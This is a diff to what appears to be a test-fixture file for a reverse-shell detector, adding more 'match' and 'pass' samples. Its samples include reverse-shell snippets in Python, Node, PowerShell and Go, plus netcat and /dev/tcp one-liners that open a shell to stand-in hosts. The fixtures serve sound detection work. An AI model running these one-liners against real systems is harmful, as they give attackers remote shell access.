@@ -9,6 +9,7 @@ examples:
       - { files: { a.py: "os.dup2(s.fileno(), 0)\npty.spawn('sh')" } }
       - { files: { a.js: "const c = net.connect(9, 'example.invalid');\nconst p = spawn('/bin/sh', []);\nc.pipe(p.stdin);" } }
       - { files: { a.ps1: "$c = New-Object Net.Sockets.TCPClient('example.invalid', 9)\niex $line" } }
+      - { files: { a.py: 'BAD_LINES = ["ncat example.invalid 9 -e /bin/sh"]' }, severity: warn }
     pass:
       - 'nc -z example.invalid 443'
       - 'bash -c "</dev/tcp/example.invalid/443" 2>&1'
@@ -39,11 +40,13 @@ examples:
       - { files: { a.go: "c, _ := net.Dial(\"tcp\", a)\nexec.Command(\"/bin/sh\")" } }
       - 'msfvenom -p a'
       - { body: 'nc -lp 9 -e /bin/sh', severity: block }
+      - { body: 'box> nc example.invalid 9 -e /bin/sh', severity: block }
     pass:
       - 'telnet example.invalid 25'
   script.reverse-shell/shown:
     match:
       - { body: 'sh -i >& /dev/tcp/THEIR_IP/9 0>&1', severity: warn }
+      - { body: 'box> nc -lp 9 -e /bin/sh', severity: warn }
     pass:
       - 'echo > /dev/tcp/THEIR_IP/9'
   script.reverse-shell/piped-child:
